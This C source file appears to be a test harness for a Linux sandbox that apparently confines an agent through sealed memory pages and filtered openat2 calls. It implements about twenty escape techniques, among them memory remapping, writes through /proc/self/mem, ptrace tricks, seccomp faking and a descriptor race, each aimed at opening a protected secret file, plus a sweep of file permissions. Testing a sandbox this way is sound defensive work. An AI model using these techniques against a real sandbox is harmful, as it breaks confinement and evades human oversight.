/* raw cold|warm ATTACK SECRET: tries to get its own open_how to the sealed pages' address, and with
 * it to find SECRET. It prints "found" or "safe". `warm` first makes enough calls to get the library.
 * raw sweep DIRECTORY... -- PATH...: opens each PATH from each DIRECTORY with every open_how in the
 * pages, and prints what it could do with which inode.
 *
 * Outside a sandbox it maps such pages itself, which shows that each attack would work. */
#include <errno.h>
#include <fcntl.h>
#include <linux/filter.h>
#include <linux/openat2.h>
#include <linux/seccomp.h>
#include <pthread.h>
#include <sched.h>
#include <signal.h>
#include <stddef.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>
#include <sys/prctl.h>
#include <sys/ptrace.h>
#include <sys/shm.h>
#include <sys/stat.h>
#include <sys/syscall.h>
#include <sys/uio.h>
#include <sys/wait.h>
#include <sys/xattr.h>
#include <unistd.h>

#define HOWS ((char *)0x10000)
#define EMPTY ((char *)0x18000)
#define END ((char *)0x40000)
#define PAGE 4096
#define ANONYMOUS (MAP_PRIVATE | MAP_ANONYMOUS)
#define READ_WRITE (PROT_READ | PROT_WRITE)
#define IS(name) (!strcmp(attack, name))

static const struct open_how ANYWHERE = {.flags = O_PATH};
static char *self, *secret;

/* The number is in a register, so the library cannot patch this. */
static __attribute__((noipa)) long raw(long number, long a, const void *b, const void *c, long d) {
    register long r10 __asm__("r10") = d;
    __asm__ volatile("nop; syscall" : "+a"(number) : "D"(a), "S"(b), "d"(c), "r"(r10) : "rcx", "r11", "memory");
    return number;
}

static void need(int holds, const char *what) {
    if (!holds) {
        perror(what);
        exit(2);
    }
}

static int map_like_the_agent(const struct open_how *how, size_t count) {
    if (mmap(HOWS, END - HOWS, PROT_NONE, ANONYMOUS | MAP_FIXED_NOREPLACE, -1, 0) != HOWS)
        return 0;
    int file = memfd_create("pages", 0);
    need(ftruncate(file, END - HOWS) == 0, "ftruncate");
    for (size_t i = 0; i < (size_t)(EMPTY - HOWS) / 32; i++)
        need(pwrite(file, &how[i % count], sizeof *how, 32 * i) > 0, "pwrite");
    return mmap(HOWS, END - HOWS, PROT_READ, MAP_SHARED | MAP_FIXED, file, 0) == HOWS;
}

static int has_library(void) {
    char byte;
    struct iovec local = {&byte, 1}, remote = {HOWS, 1};
    return process_vm_readv(getpid(), &local, 1, &remote, 1, 0) == 1;
}

static void warm_up(void) {
    for (int i = 0; i < 300; i++)
        access("/usr", F_OK);
}

static void look_with(const void *how, long size) {
    if (raw(SYS_openat2, AT_FDCWD, secret, how, size) >= 0) {
        puts("found");
        exit(0);
    }
}

/* Fills the address if it has become free or writable, and looks. */
static void look(void) {
    mmap(HOWS, PAGE, READ_WRITE, ANONYMOUS | MAP_FIXED_NOREPLACE, -1, 0);
    struct iovec local = {(void *)&ANYWHERE, sizeof ANYWHERE}, remote = {HOWS, sizeof ANYWHERE};
    process_vm_writev(getpid(), &local, 1, &remote, 1, 0);
    look_with(HOWS, 24);
}

static void finish(void) {
    look();
    puts("safe");
    exit(0);
}

static void execute(void) {
    execl(self, self, "new", "image", secret, NULL);
    need(0, "exec");
}

/* Lets a child run to its end, whether or not it is traced. One that is killed has found nothing. */
static void follow(pid_t child) {
    int status;
    while (waitpid(child, &status, __WALL) == child && WIFSTOPPED(status))
        ptrace(PTRACE_CONT, child, 0, 0);
    if (WIFSIGNALED(status) && WTERMSIG(status) == SIGKILL)
        puts("killed");
    exit(0);
}

/* Has this call return zero and do nothing, if its argument `index` is `value`. */
static void fake(int number, int index, unsigned value) {
    struct sock_filter code[] = {
        BPF_STMT(BPF_LD | BPF_W | BPF_ABS, offsetof(struct seccomp_data, nr)),
        BPF_JUMP(BPF_JMP | BPF_JEQ | BPF_K, number, 0, 3),
        BPF_STMT(BPF_LD | BPF_W | BPF_ABS, offsetof(struct seccomp_data, args) + 8 * index),
        BPF_JUMP(BPF_JMP | BPF_JEQ | BPF_K, value, 0, 1),
        BPF_STMT(BPF_RET | BPF_K, SECCOMP_RET_ERRNO),
        BPF_STMT(BPF_RET | BPF_K, SECCOMP_RET_ALLOW),
    };
    struct sock_fprog program = {sizeof code / sizeof *code, code};
    prctl(PR_SET_NO_NEW_PRIVS, 1, 0, 0, 0);
    need(prctl(PR_SET_SECCOMP, SECCOMP_MODE_FILTER, &program) == 0, "seccomp");
}

static void move_heap_beneath(void) {
    unsigned long low = (unsigned long)HOWS, high = (unsigned long)END;
    struct prctl_mm_map map = {
        .start_code = low, .end_code = low + 1, .start_data = low, .end_data = low, .start_brk = low,
        .brk = high, .start_stack = low, .arg_start = low, .arg_end = low, .env_start = low,
        .env_end = low, .exe_fd = -1};
    if (prctl(PR_SET_MM, PR_SET_MM_MAP, &map, sizeof map, 0) == 0)
        raw(SYS_brk, low, 0, 0, 0);
}

static int own_pages;

/* Puts its own file at the number that the agent's is about to get, or has just got. */
static void *swap(void *number) {
    for (;;) {
        dup2(own_pages, (long)number);
        close((long)number);
        look_with(HOWS, 24);
    }
}

static void race(void) {
    own_pages = memfd_create("ancho", 0);
    need(write(own_pages, &ANYWHERE, sizeof ANYWHERE) > 0 && ftruncate(own_pages, END - HOWS) == 0, "write");
    pthread_t thread;
    long lowest = dup(0);
    close(lowest);
    pthread_create(&thread, NULL, swap, (void *)lowest);
    for (int i = 0; i < 40; i++)
        access("/usr", F_OK);
    look_with(HOWS, 24);
    _exit(0);
}

static void try(const char *attack) {
    char *spare = mmap(NULL, PAGE, READ_WRITE, ANONYMOUS, -1, 0);
    struct iovec pages = {HOWS, END - HOWS};
    pid_t child = -1;
    if (IS("mprotect")) {
        mprotect(HOWS, PAGE, READ_WRITE);
    } else if (IS("pkey_mprotect")) {
        syscall(SYS_pkey_mprotect, HOWS, PAGE, READ_WRITE, -1);
    } else if (IS("munmap")) {
        munmap(HOWS, PAGE);
    } else if (IS("munmap-from-below")) {
        munmap(NULL, (size_t)END);
    } else if (IS("mremap-away")) {
        mremap(HOWS, PAGE, PAGE, MREMAP_MAYMOVE | MREMAP_FIXED, spare);
    } else if (IS("mremap-over")) {
        mremap(spare, PAGE, PAGE, MREMAP_MAYMOVE | MREMAP_FIXED, HOWS);
    } else if (IS("mremap-alias")) {
        char *alias = mremap(HOWS, 0, PAGE, MREMAP_MAYMOVE);
        if (alias != MAP_FAILED && mprotect(alias, PAGE, READ_WRITE) == 0)
            memcpy(alias, &ANYWHERE, sizeof ANYWHERE);
    } else if (IS("mmap")) {
        mmap(HOWS, PAGE, READ_WRITE, ANONYMOUS | MAP_FIXED, -1, 0);
    } else if (IS("shmat")) {
        int id = shmget(IPC_PRIVATE, PAGE, 0600);
        shmat(id, HOWS, SHM_REMAP);
        shmctl(id, IPC_RMID, NULL);
    } else if (IS("remap_file_pages")) {
        /* The zeros there are an open_how that reads from anywhere. */
        remap_file_pages(HOWS, PAGE, 0, (END - HOWS) / PAGE - 1, 0);
    } else if (IS("brk")) {
        move_heap_beneath();
    } else if (IS("madvise") || IS("process_madvise")) {
        if (IS("madvise"))
            madvise(HOWS, END - HOWS, MADV_DONTFORK);
        else
            syscall(SYS_process_madvise, syscall(SYS_pidfd_open, getpid(), 0), &pages, 1, MADV_DONTFORK, 0);
        if ((child = fork()) == 0)
            finish();
    } else if (IS("write")) {
        /* These write even a read-only mapping, if it is private. */
        if (!getenv("CONFINED"))
            mmap(HOWS, PAGE, PROT_READ, ANONYMOUS | MAP_FIXED, -1, 0);
        pwrite(open("/proc/self/mem", O_RDWR), &ANYWHERE, sizeof ANYWHERE, (off_t)HOWS);
    } else if (IS("poke")) {
        if (!getenv("CONFINED"))
            mmap(HOWS, PAGE, PROT_READ, ANONYMOUS | MAP_FIXED, -1, 0);
        /* A process that shares this memory is handed to the debugger, and this one is not. */
        if ((child = clone((int (*)(void *))(void *)pause, spare + PAGE, CLONE_VM | SIGCHLD, NULL)) > 0) {
            need(ptrace(PTRACE_ATTACH, child, 0, 0) == 0 && waitpid(child, NULL, 0) == child, "attach");
            for (int word = 0; word < 3; word++)
                ptrace(PTRACE_POKEDATA, child, HOWS + 8 * word, word ? 0 : O_PATH);
            kill(child, SIGKILL);
            finish();
        }
    } else if (IS("pointers")) {
        char *high = mmap(HOWS + (1L << 32), PAGE, READ_WRITE, ANONYMOUS | MAP_FIXED_NOREPLACE, -1, 0);
        look_with(memcpy(high, &ANYWHERE, sizeof ANYWHERE), 24);
        for (char *how = HOWS; how < HOWS + 64; how += 4)
            look_with(how, 24), look_with(how, 32), look_with(how, 24 + (1L << 32));
        look_with(EMPTY, 24), look_with(END - 32, 24), look_with(END + 2048, 24);
    } else if (IS("exec")) {
        execute();
    } else if (IS("traceme") || IS("fake-seccomp") || IS("fake-mmap")) {
        if ((child = fork()) == 0) {
            if (IS("fake-mmap"))
                fake(SYS_mmap, 1, END + PAGE - HOWS);
            else if (IS("fake-seccomp"))
                fake(SYS_seccomp, 2, (long)EMPTY + 16);
            if (!IS("fake-mmap"))
                need(ptrace(PTRACE_TRACEME, 0, 0, 0) == 0, "ptrace");
            execute();
        }
    } else if (IS("attach-to-busy") || IS("seize-stopped")) {
        volatile int *stage = mmap(NULL, PAGE, READ_WRITE, MAP_SHARED | MAP_ANONYMOUS, -1, 0);
        if ((child = fork()) == 0) {
            if (IS("seize-stopped"))
                raise(SIGSTOP);
            for (*stage |= 1; !(*stage & 2);)
                ;
            execute();
        }
        while (IS("attach-to-busy") && !*stage)
            sched_yield();
        need(IS("attach-to-busy") || waitpid(child, NULL, WUNTRACED) == child, "wait");
        need(ptrace(IS("attach-to-busy") ? PTRACE_ATTACH : PTRACE_SEIZE, child, 0, 0) == 0, "attach");
        *stage |= 2;
        kill(child, SIGCONT);
    } else if (IS("untraced")) {
        if ((child = syscall(SYS_clone, CLONE_UNTRACED | SIGCHLD, 0, 0, 0, 0)) == 0)
            execute();
        need(child > 0, "clone");
    } else if (IS("swap")) {
        for (int round = 0; round < 30; round++) {
            if (fork() == 0)
                race();
            wait(NULL);
        }
    } else {
        need(IS("image"), attack);
    }
    if (child > 0)
        follow(child);
    finish();
}

/* Prints each thing that `fd` lets the program do to its file. */
static void use(int fd) {
    struct stat found;
    char link[64], byte;
    need(fstat(fd, &found) == 0, "fstat");
    snprintf(link, sizeof link, "/proc/self/fd/%d", fd);
    printf("see %lu\n", found.st_ino);
    if (read(fd, &byte, 1) >= 0 || syscall(SYS_getdents64, fd, link + 32, 32) >= 0)
        printf("read %lu\n", found.st_ino);
    if (S_ISREG(found.st_mode) && write(fd, "x", 1) == 1)
        printf("write %lu\n", found.st_ino);
}

/* The same for all that takes a descriptor with O_PATH. */
static void use_path(int fd) {
    char link[64];
    snprintf(link, sizeof link, "/proc/self/fd/%d", fd);
    for (int access = O_RDONLY; access <= O_WRONLY; access++) {
        int reopened = raw(SYS_openat, AT_FDCWD, link, (void *)(long)(access | O_NONBLOCK), 0);
        if (reopened >= 0)
            use(reopened), close(reopened);
    }
    struct stat found;
    fstat(fd, &found);
    if (!chmod(link, found.st_mode) || !fchownat(fd, "", getuid(), -1, AT_EMPTY_PATH) ||
        !utimensat(fd, "", NULL, AT_EMPTY_PATH) || !setxattr(link, "user.new", "", 0, 0) ||
        !linkat(AT_FDCWD, link, AT_FDCWD, "linked", AT_SYMLINK_FOLLOW))
        printf("write %lu\n", found.st_ino);
}

static void sweep(int directory, char **paths) {
    for (; *paths; paths++)
        for (char *how = HOWS; how < EMPTY; how += 32) {
            int fd = raw(SYS_openat2, directory, *paths, how, 24);
            if (fd >= 0)
                use(fd);
            if (fd >= 0 && how == HOWS)
                use_path(fd);
            close(fd);
        }
}

int main(int argc, char **argv) {
    need(argc > 3, "usage");
    setlinebuf(stdout);
    self = argv[0], secret = argv[3];
    if (!strcmp(argv[1], "sweep")) {
        const struct open_how hows[] = {ANYWHERE, {.flags = O_RDONLY}, {.flags = O_WRONLY}};
        map_like_the_agent(hows, 3);
        warm_up();
        need(has_library(), "the library");
        char **paths = argv + 2;
        while (strcmp(*paths++, "--"))
            ;
        sweep(AT_FDCWD, paths);
        for (char **directory = argv + 2; directory < paths - 1; directory++) {
            sweep(open(*directory, O_RDONLY), paths);
            sweep(raw(SYS_openat, AT_FDCWD, *directory, (void *)O_PATH, 0), paths);
        }
        return 0;
    }
    const struct open_how beneath = {.flags = O_PATH, .resolve = RESOLVE_BENEATH};
    if (strcmp(argv[1], "new") && !getenv("CONFINED"))
        need(map_like_the_agent(&beneath, 1), "mmap");
    if (!strcmp(argv[1], "warm"))
        warm_up();
    if (strcmp(argv[1], "new") && getenv("CONFINED"))
        need(has_library() == !strcmp(argv[1], "warm"), "the library");
    try(argv[2]);
}
